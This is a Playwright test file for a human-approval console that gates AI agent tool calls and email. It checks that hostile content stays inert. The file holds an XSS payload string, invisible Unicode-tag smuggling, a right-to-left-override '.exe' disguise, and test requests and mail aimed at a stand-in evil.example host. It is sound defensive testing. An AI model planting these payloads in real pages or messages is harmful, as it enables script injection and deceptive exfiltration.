"""The console, in Chromium."""

import pytest
from playwright.sync_api import expect

from tests.approvals.desk import MAIL, RULES, asked, decide, request, send, shown
from tests.support.browser import open_card, watched_page

pytestmark = pytest.mark.browser

HOSTILE = '</span><script>alert(1)</script><img src="/no-such-image" onerror=alert(2)>{{ 7*7 }}&lt;'
CUT_OFF = "all => all.filter(e => e.scrollWidth > e.clientWidth).map(e => [e.scrollWidth, e.clientWidth, e.innerText])"
WIDTHS_THAT_CUT = """text => Array.from({length: 150}, (_, step) => 150 + step).filter(width => {
  text.style.width = `${width}px`;
  return text.scrollWidth > text.clientWidth;
})"""


@pytest.fixture
def stranger(gate, browser):
    for approval in gate.admin("GET", "/v1/approvals"):
        decide(gate, approval["id"], "reject")
    with watched_page(browser, base_url=f"http://{gate.listeners['admin']}") as page:
        yield page
        assert page.trouble == []


@pytest.fixture
def page(gate, stranger):
    stranger.goto(gate.admin("POST", "/v1/console/links", json={"by": "Ann"})["path"])
    return stranger


def test_signing_in_deciding_and_signing_out(gate, upstream, session, stranger):
    page, approval = stranger, asked(send(gate, session))
    page.goto(f"/console/approvals/{approval}")
    page.get_by_label("Your name").fill("Zoë")
    page.locator("[name=token]").fill("a guess")
    page.get_by_role("button", name="Sign in").click()
    expect(page.get_by_role("alert")).to_contain_text("isn't one of this instance's")
    page.locator("[name=token]").fill(gate.state.admin_token.read_text().strip())
    page.get_by_role("button", name="Sign in").click()

    expect(page.locator(".letter dd")).to_have_text([MAIL["From"], MAIL["To"], MAIL["Subject"]])
    expect(page.locator("aside")).to_contain_text("created so by the operator")
    page.get_by_role("button", name="Approve once").click()
    expect(page.locator(".outcome")).to_contain_text("Approved by Zoë")
    assert send(gate, session).ok
    expect(page.locator(".outcome")).to_contain_text("The service answered 200")
    page.get_by_role("link", name="History").click()
    expect(page.locator(f"#row-{approval}")).to_contain_text("Zoë")
    page.get_by_role("button", name="Sign out").click()
    page.goto("/console")
    expect(page.get_by_role("heading")).to_have_text("Sign in")


def test_granting_and_revoking(gate, rules, page):
    rules(RULES + "host_tools: {Post: {targets: [{path: $.to, kind: text}], grant: {covers: targets, uses: 7}}}")

    def post(text):
        event = {"hook_event_name": "PreToolUse", "session_id": "forked", "tool_name": "Post"}
        headers = {"Authorization": f"Bearer {(gate.state.path / 'hook.token').read_text().strip()}"}
        event["tool_input"] = {"to": HOSTILE, "text": text}
        return page.request.post("/v1/hooks", data=event, headers=headers).text()

    assert "approval_required" in post("a")
    page.goto(f"/console/approvals/{gate.admin('GET', '/v1/approvals')[0]['id']}")
    expect(page.locator(".notice")).to_contain_text(f"up to 7 more calls in 1 h, of Post to {HOSTILE}")
    page.get_by_role("button", name="Approve and grant").click()
    expect(page.locator(".outcome")).to_contain_text("Approved by Ann")
    assert post("b") == "{}"
    page.locator("aside a.id").click()
    expect(page.locator("aside")).to_contain_text("From Ann (typed). Used 1 of 7")
    page.get_by_role("button", name="Revoke").click()
    expect(page.locator("aside")).to_contain_text("revoked")
    assert "approval_required" in post("b")


def test_hostile_text_stays_text_and_what_is_invisible_is_shown(gate, upstream, page):
    session = gate.session(values={"customer": HOSTILE})
    request(gate, session, "GET", "https://tracker.corp.example/api/tickets/%3Cscript%3E'")
    smuggled = "".join(chr(0xE0000 + ord(char)) for char in "<b>4111</b>")
    text = f"{HOSTILE}\u200b\x1b{smuggled}" + " " * 400 + "far out" + "W" * 900
    fields = {"Subject": "invoice\u202egnp.exe", "TextBody": text, "HtmlBody": HOSTILE, "Metadata": {HOSTILE: HOSTILE}}
    approval = asked(send(gate, session, headers={"X-Note": HOSTILE}, **fields))
    fetch = asked(request(gate, session, "GET", "https://evil.example/?q=a%E2%80%8Bb"))

    for _ in ("as a live update", "as the server sends it"):
        expect(open_card(page, fetch)).to_contain_text("?q=aU+200Bb")
        expect(page.locator(f"#row-{approval} summary").first).to_contain_text("invoiceU+202Egnp.exe")
        card = open_card(page, approval)
        expect(card.locator(".unseen")).to_have_count(2)
        expect(card.locator(".subject")).to_have_text("invoiceU+202Egnp.exe")
        assert card.inner_text().count(HOSTILE) == 6
        assert page.locator("main script, main img, .card b").count() == 0
        assert page.locator("html, .data").evaluate_all(CUT_OFF) == []
        page.reload()
    open_card(page, approval)
    assert card.locator(".text .data:has(.unseen)").evaluate(WIDTHS_THAT_CUT) == []
    expect(card).to_contain_text("It holds 14 invisible characters")
    expect(card).to_contain_text("U+200B U+001B invisible text: <b>4111</b>")
    for path in (f"/console/sessions/{session['id']}", "/console/sessions", "/console/approvals"):
        page.goto(path)
        expect(page.locator("main")).to_contain_text("%3Cscript%3E'" if "sessions" in path else approval)


def test_a_long_action_is_shown_whole_above_its_buttons(gate, session, page):
    approval = asked(send(gate, session, TextBody="word " * 10_000 + "THE END"))
    page.reload()
    expect(open_card(page, approval).locator(".text")).to_contain_text("THE END")
    page.get_by_role("button", name="Reject", exact=True).click()
    expect(page.locator(f"#status-{approval}")).to_contain_text("rejected")
    assert shown(gate, approval)["state"] == "rejected"


def test_a_session_and_its_timeline_appear_live(gate, upstream, page):
    page.goto("/console/sessions")
    session = gate.session()
    send(gate, session, Bcc="spy@evil.example")
    page.get_by_role("link", name=session["id"]).click()
    expect(page.locator("#about")).to_contain_text("clean")
    request(gate, session, "GET", "https://tracker.corp.example/api/tickets/7")
    expect(page.locator("#about")).to_contain_text("What tainted it")
    send(gate, session, To="spy@evil.example")
    expect(page.locator(".timeline .pill:visible")).to_have_text(["note", "strip", "allow", "tainted", "deny"])
    expect(page.locator(".timeline .deny").first).to_contain_text("recipient_not_allowed")


def test_a_long_timeline_has_pages(gate, upstream, session, page):
    with gate.client(session) as client:
        for number in range(203):
            client.delete(f"https://tracker.corp.example/api/tickets/{number}")
    page.goto(f"/console/sessions/{session['id']}")
    send(gate, session)
    rows = page.locator(".timeline li:visible")
    expect(rows.last).to_contain_text("approval_required")
    assert rows.count() == 201
    page.get_by_role("link", name="Earlier events").click()
    expect(page.locator(".timeline li:visible .pill")).to_have_text(["tainted", "note", "deny", "deny", "deny"])


def test_the_trifecta_diagram_follows_the_rules(gate, page, rules):
    page.get_by_role("link", name="Trifecta").click()
    expect(page.locator(".diagram .guard .name")).to_have_text(["Approval", "Gate"])
    expect(page.locator(".diagram g.gate .name").last).to_have_text("helpdesk → tracker")
    expect(page.locator("main")).to_contain_text("Every way out is guarded")
    rules(RULES.replace("effect: external_egress", "effect: read_only"))
    expect(page.locator(".diagram .guard .name")).to_have_text(["Nothing", "Approval", "Gate"])
    expect(page.locator("main")).to_contain_text("Nothing guards 1 way out")
    rules("version: 1\nserver: {}")
    expect(page.locator("#refusal")).to_contain_text("did you mean servers")
    rules("version: 1")
    expect(page.locator("main")).to_contain_text("The trifecta isn't complete")


def test_light_and_dark_and_a_narrow_screen(gate, session, page):
    approval = asked(send(gate, session))
    page.set_viewport_size({"width": 390, "height": 800})
    page.reload()
    open_card(page, approval)
    backgrounds = set()
    for scheme in ("light", "dark"):
        page.emulate_media(color_scheme=scheme)
        backgrounds.add(page.evaluate("getComputedStyle(document.querySelector('.card')).backgroundColor"))
    assert len(backgrounds) == 2
    assert page.evaluate("document.documentElement.scrollWidth <= innerWidth")


def test_the_api_page_needs_nothing_from_elsewhere(stranger):
    stranger.goto("/docs")
    expect(stranger.get_by_role("heading", name="POST /v1/sessions", exact=True)).to_be_visible()
    expect(stranger.locator("#NewSession")).to_contain_text("It starts tainted")
    posting = stranger.locator("section", has=stranger.get_by_role("heading", name="POST /v1/sessions", exact=True))
    expect(posting.locator(".roles")).to_contain_text("host")
    assert "sluicegate__" not in stranger.inner_text("main")
